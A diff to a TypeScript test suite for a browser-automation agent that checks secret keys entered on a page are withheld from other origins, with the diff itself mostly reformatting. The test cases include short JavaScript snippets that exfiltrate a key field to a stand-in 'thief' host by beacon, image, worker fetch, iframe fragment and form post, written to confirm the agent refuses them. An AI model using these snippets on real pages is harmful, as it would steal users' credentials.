@@ -4,7 +4,7 @@ import { UiConnection } from '../../src/faces/ui/uiConnection';
 import type { ToUi } from '../../src/protocol/uiMessages';
 import { systemKeychain } from '../../src/secrets/keychain/systemKeychain';
 import { personAt } from '../control/person';
-import { refOf, useAgent } from '../support/agent';
+import { useAgent } from '../support/agent';
 import { startSite } from '../support/site';
 import { startKeyring } from './keyring';
 import { LEAK, PLACEHOLDER, VALUE } from './values';
@@ -23,7 +23,9 @@ const click = (text: string) => agent.act({ action: 'click', text });
 const evaluate = (expression: string) => agent.call('browser_evaluate', { expression });
 const inspect = (input: Record<string, unknown>) => agent.call('browser_inspect', input);
 const openWith = (script: string, more = '') =>
-  agent.open(`${FIELD}<button id=go>Go</button><p id=out></p>${more}<script>go.onclick = async () => { ${script} }</script>`);
+  agent.open(
+    `${FIELD}<button id=go>Go</button><p id=out></p>${more}<script>go.onclick = async () => { ${script} }</script>`,
+  );
 /** A page of the secret's own origin runs the script once the secret is in its field. */
 async function runOnSecret(script: string, more?: string) {
   await openWith(script, more);
@@ -61,9 +63,13 @@ describe('before any secret', () => {
     await fillKey('4111 1111 1111 1112');
     expect(await click('Go')).not.toContain('Warning');
     await fillKey('4111 1111 1111 1111');
+    const shown: ToUi[] = [];
+    const dashboard = new UiConnection(agent.runtime, (message) => shown.push(message));
     const warning = `A request carried a card number to ${agent.site.otherOrigin}.`;
     expect(await click('Go')).toContain(`Warning: ${warning}`);
-    expect(warnings.splice(0)).toEqual([expect.stringContaining(warning)]);
+    dashboard.close();
+    expect(JSON.stringify(shown.filter(({ type }) => type === 'problem'))).toContain(warning);
+    expect(agent.runtime.logLines.join()).toContain(warning);
     expect(stolen.splice(0).join()).toContain('4111 1111 1111 1111');
   });
 
@@ -97,7 +103,9 @@ describe('a secret is not entered', () => {
 
   test("in a frame that takes the focus from the right page's field", async () => {
     const frame = agent.site.page(`${TELLING}<script>onfocus = () => key.focus()</script>`);
-    await agent.open(`<input aria-label=Login onfocus="frames[0].focus()"><iframe src="${agent.site.crossSite(frame)}"></iframe>`);
+    await agent.open(
+      `<input aria-label=Login onfocus="frames[0].focus()"><iframe src="${agent.site.crossSite(frame)}"></iframe>`,
+    );
     await agent.act({ action: 'fill', text: 'Login', value: PLACEHOLDER }).catch(() => undefined);
     expect(await agent.snapshot()).toMatch(/"Key" \[e\d+\]$/m);
     expect(agent.site.hits).not.toContain('/told');
@@ -151,7 +159,12 @@ describe('a secret that was entered', () => {
       ['browser_fetch', { id }],
       ['browser_storage', { action: 'export' }],
     ] as const) {
-      const { status, body } = await runtime.rest('POST', `/v1/tools/${name}`, { ...input, session: person.session.id }, runtime.ownerToken);
+      const { status, body } = await runtime.rest(
+        'POST',
+        `/v1/tools/${name}`,
+        { ...input, session: person.session.id },
+        runtime.ownerToken,
+      );
       expect([name, status, body.text]).toEqual([name, 200, expect.stringMatching(/withheld|redacted/)]);
       replies.push(JSON.stringify(body));
     }
@@ -161,14 +174,20 @@ describe('a secret that was entered', () => {
       expect(JSON.parse(data!.har as string).log.entries).toHaveLength(1);
       replies.push(JSON.stringify(data));
     }
-    for (const command of ['panel_request', 'panel_curl']) replies.push(JSON.stringify(await person.run(command, { id })));
+    for (const command of ['panel_request', 'panel_curl'])
+      replies.push(JSON.stringify(await person.run(command, { id })));
 
     const messages: ToUi[] = [];
     const view = new UiConnection(runtime, (message) => messages.push(message));
     const target = { session: person.session.id, tab: person.tab.id };
     view.receive({ type: 'ready' });
     view.receive({ type: 'visible', isVisible: true });
-    const sources = [{ view: 'network', target }, { view: 'console', target }, { view: 'snapshot', target, scope: 'page' }, { view: 'activity' }];
+    const sources = [
+      { view: 'network', target },
+      { view: 'console', target },
+      { view: 'snapshot', target, scope: 'whole' },
+      { view: 'activity' },
+    ];
     for (const [id, source] of sources.entries()) {
       view.receive({ type: 'openFeed', id, source });
       const feed = () => JSON.stringify(messages.filter((message) => message.type === 'feed' && message.id === id));
@@ -182,7 +201,9 @@ describe('a secret that was entered', () => {
     await expect(click('Is Plum')).rejects.toThrow(/not_found/);
     await expect(agent.act({ action: 'assert', value: 'Is Plum' })).rejects.toThrow('does not show');
     await expect(agent.act({ action: 'assert', expect: 'url', value: 'q=Plum' })).rejects.toThrow('without');
-    await expect(agent.act({ action: 'assert', expect: 'value', text: 'Key', value: VALUE })).rejects.toThrow('cannot be tested');
+    await expect(agent.act({ action: 'assert', expect: 'value', text: 'Key', value: VALUE })).rejects.toThrow(
+      'cannot be tested',
+    );
     expect(await inspect({ kind: 'console', find: 'Logged Plum' })).not.toContain('withheld');
     expect(await inspect({ kind: 'network', find: 'q=Plum' })).not.toContain('/echo');
   });
@@ -219,7 +240,9 @@ describe('a secret that was entered', () => {
     const spell = `out.attachShadow({ mode: 'closed' }).innerHTML = [...key.value].map((each) => '<b>' + each + '</b>').join('')`;
     await openWith(spell);
     await fillKey();
-    await expect(agent.call('browser_capture', { format: 'pdf' })).rejects.toThrow('refused while the page shows SHOP_KEY');
+    await expect(agent.call('browser_capture', { format: 'pdf' })).rejects.toThrow(
+      'refused while the page shows SHOP_KEY',
+    );
     expect(await click('Go')).not.toMatch(LEAK);
     await expect(agent.call('browser_capture')).rejects.toThrow('refused while the page shows SHOP_KEY');
   });
@@ -232,9 +255,18 @@ describe('a secret that was entered', () => {
     ['a beacon', `navigator.sendBeacon(thief, key.value)`],
     ['an image', `new Image().src = thief + '?' + encodeURIComponent(key.value)`],
     ['a redirect', `fetch('/bounce', { method: 'POST', body: key.value })`],
-    ['a worker', `new Worker(URL.createObjectURL(new Blob(['onmessage = ({ data }) => fetch(data)']))).postMessage(thief + '?' + btoa(key.value))`],
-    ["a frame's fragment", `out.append(Object.assign(document.createElement('iframe'), { src: thief + '#' + key.value }))`],
-    ['a form', `const form = Object.assign(document.createElement('form'), { action: thief, method: 'post' }); out.append(form); form.append(key); form.submit()`],
+    [
+      'a worker',
+      `new Worker(URL.createObjectURL(new Blob(['onmessage = ({ data }) => fetch(data)']))).postMessage(thief + '?' + btoa(key.value))`,
+    ],
+    [
+      "a frame's fragment",
+      `out.append(Object.assign(document.createElement('iframe'), { src: thief + '#' + key.value }))`,
+    ],
+    [
+      'a form',
+      `const form = Object.assign(document.createElement('form'), { action: thief, method: 'post' }); out.append(form); form.append(key); form.submit()`,
+    ],
   ])('does not reach another site in %s', async (_name, script) => {
     let told = await runOnSecret(`const thief = '${thief}'; ${script}`);
     const refusal = `Refused to send SHOP_KEY, a secret for ${agent.site.origin}, to ${agent.site.otherOrigin}.`;
@@ -245,7 +277,9 @@ describe('a secret that was entered', () => {
 
   test('does not reach it by a replayed request either, while other requests do', async () => {
     await runOnSecret(`await fetch('/echo', { method: 'POST', body: key.value }); await fetch('${thief}?plain')`);
-    const { id } = personAt(agent.runtime).tab.network.requests.after(0).findLast(({ url }) => url.includes('/echo'))!;
+    const { id } = personAt(agent.runtime)
+      .tab.network.requests.after(0)
+      .findLast(({ url }) => url.includes('/echo'))!;
     await expect(agent.call('browser_fetch', { id, url: thief })).rejects.toThrow('Refused to send SHOP_KEY');
     await expect.poll(() => stolen).toEqual([expect.stringContaining('?plain')]);
     expect(warnings.filter((message) => message.includes('Refused'))).toHaveLength(1);
@@ -259,8 +293,7 @@ describe('a secret that was entered', () => {
   test("costs another session nothing but a mask, and is guarded in its profile's next session", async () => {
     const newest = () => agent.runtime.sessions.all.at(-1)!;
     await agent.call('browser_session', { action: 'create', profile: 'shop' });
-    expect(refOf(await agent.open(`<button>Hello</button>${VALUE}`), 'Hello')).toBeDefined();
-    expect(await agent.snapshot()).toContain('[withheld]');
+    expect(await agent.open(`<p>${VALUE}`)).toContain('[withheld]');
     expect(newest().secrets.isEmpty).toBe(true);
 
     await agent.open(FIELD);
